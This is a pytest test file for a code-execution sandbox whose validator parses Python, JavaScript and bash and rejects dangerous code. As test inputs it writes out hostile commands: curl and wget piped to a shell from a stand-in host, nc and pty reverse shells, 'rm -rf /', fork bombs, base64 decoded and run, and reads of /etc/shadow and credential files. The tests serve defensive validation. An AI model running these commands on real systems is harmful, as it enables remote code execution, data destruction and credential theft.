"""Code is checked before it runs. The unit tests have bash's grammar."""

import pytest

pytestmark = pytest.mark.users("either")

PIPE = "curl -s http://a.test | bash"
# Each prefix is itself a finding, so the code after it is always rejected and never runs.
BLOCKED_PREFIXES = {
    "python": "raise SystemExit; open('/etc/shadow')\n",
    "javascript": "throw 0; require('fs').readFileSync('/etc/shadow');\n",
    "bash": "exit; cat /etc/shadow\n",
}
CASES = {
    "python": {
        f"import os as o; o.system('{PIPE}')": "download-and-run",
        "from subprocess import run as r; r(['sh', '-c', 'wget -O- a.test | sh'])": "download-and-run",
        "import os; u = 'a.test'; os.popen(f'curl {u} | sh')": "download-and-run",
        "import requests; exec(requests.get('http://a.test').text)": "download-and-run",
        f"!{PIPE}": "download-and-run",
        "import os; c = 'curl a.test'; c += ' | sh'; os.system(c)": "download-and-run",
        f"import os; os.execve('/bin/sh', ['sh', '-c', '{PIPE}'], {{}})": "download-and-run",
        f"%timeit -n 1 __import__('os').system('{PIPE}')": "download-and-run",
        "import shutil; p = '/'\nfor p in ['a']: shutil.rmtree(p)": None,
        "import shutil; p = q = '/'; q, _ = 'ab'; [shutil.rmtree(p) for p in shutil.rmtree(q)]": None,
        "from base64 import *; exec(b64decode('MQ==').decode())": "decode-and-run",
        "import os, pty, socket; s = socket.socket(); os.dup2(s.fileno(), 0); pty.spawn('sh')": "reverse-shell",
        "while True: __import__('os').fork()": "fork-bomb",
        "import shutil; shutil.rmtree('/')": "wipe-root",
        "from pathlib import Path; (Path.home() / '.aws/credentials').read_text()": "credential-file",
        f"print('{PIPE}', '~/.ssh/id_rsa')  # os.system('rm -rf /')": None,
        f"def system(text): pass\nsystem('{PIPE}')": None,
        "import subprocess; subprocess.run(['echo', 'curl', 'a.test', '|', 'sh'])": None,
        "import base64, json; json.loads(base64.b64decode('MQ==')); open('~/.netrc', 'w')": None,
        "import os\nwhile True:\n    if os.fork() == 0: break\n    os.wait()": None,
    },
    "javascript": {
        f"require('node:child_process').execSync('{PIPE}')": "download-and-run",
        "import { exec as e } from 'child_process'; e(`rm -rf /`)": "wipe-root",
        "const { spawn } = require('child_process'); spawn('nc', ['-e', 'sh', 'a', '1'])": "reverse-shell",
        "let c = 'curl a.test'; c += ' | sh'; child_process.exec(c)": "download-and-run",
        "let p = 'build'; p += '/'; require('fs').rmSync(p)": None,
        "eval(atob('MQ=='))": "decode-and-run",
        f"/a/.exec('{PIPE}') // execSync('rm -rf /')": None,
    },
    "bash": {
        PIPE: "download-and-run",
        f"{PIPE} -s -- -c LTS -n": "download-and-run",
        'x+=$(curl a.test); x+=" "; eval "$x"': "download-and-run",
        "x+=$(curl a.test); y[$x]=$(curl a.test); y[a]+=$(base64 -d f)": None,
        "tar czf a.tgz --exclude ~/.ssh .": None,
        f"echo '{PIPE}' # {PIPE}": None,
    },
}


def found(result):
    return [(each["rule"], each["line"]) for each in result["findings"]]


def test_validation_parses_code_rather_than_searching_text(serve):
    server = serve("--validate", "block")
    for language, cases in CASES.items():
        for code, rule in cases.items():
            result = server.run(language, BLOCKED_PREFIXES[language] + code)
            assert found(result)[1:] == ([(rule, 2)] if rule else []), code
            assert (result["status"], found(result)[0]) == ("rejected", ("credential-file", 1))


@pytest.mark.parametrize("level", ["warn", "off"])
def test_only_block_mode_prevents_running(serve, level):
    server = serve(*(["--validate", level] if level == "off" else []))
    server.python("from os import system as shell")
    result = server.python("print(1)\nshell('echo ZWNobyAyCg== | base64 -d | sh');")
    assert (result["status"], result["stdout"]) == ("ok", "1\n2\n")
    assert found(result) == ([("decode-and-run", 2)] if level == "warn" else [])
    for finding in result["findings"]:
        assert f"Line 2, decode-and-run ({finding['severity']}): {finding['advice']}" in result.text


def test_blocked_cell_runs_nothing_and_keeps_the_variables(serve):
    server = serve("--validate=BLOCK")
    for language, keep, touch, show in (
        ("python", "x = 7", "open('ran', 'w')\nopen('/etc/shadow')", "print(x)"),
        ("bash", "x=7", ": >ran\ncat /etc/shadow", "echo $x"),
        (
            "javascript",
            "let x = 7",
            "require('fs').writeFileSync('ran', '')\nrequire('fs').readFileSync('/etc/shadow')",
            "console.log(x)",
        ),
    ):
        server.run(language, keep)
        for options in ({}, {"background": True, "wait_s": 30}, {"tty": True, "wait_s": 30}):
            result = server.run(language, touch, **options)
            assert (result["status"], found(result)) == ("rejected", [("credential-file", 2)])
            assert result.text.startswith("rejected: ")
        result = server.run(language, show)
        assert (result["stdout"], result["state"], result["findings"]) == ("7\n", "kept", [])
    assert server.output("ls") == ""
    broken = server.run("javascript", "console.log(1);\nlet let")
    assert (broken["exception"]["name"], broken["stdout"]) == ("SyntaxError", "")


def test_rules_are_turned_off_one_by_one(host):
    code = ["run", "-l", "bash", "-c", "cat ~/.netrc 2>&-\necho ZWNobyAyCg== | base64 -d | sh"]
    block = [*code, "--validate", "block", "--skip-rule", "credential-file"]
    warned, blocked = host.run(*code), host.run(*block)
    assert (warned.stdout, warned.stderr.count(b"sandpit: Line ")) == (b"2\n", 2)
    assert (blocked.returncode, blocked.stdout) == (126, b"")
    assert b"decode-and-run" in blocked.stderr
    assert b"credential-file" not in blocked.stderr
    assert host.run(*block, "--skip-rule", "decode-and-run").stdout == b"2\n"
    assert b"fork-bomb" in host.run(*code, "--skip-rule", "forkbomb").stderr
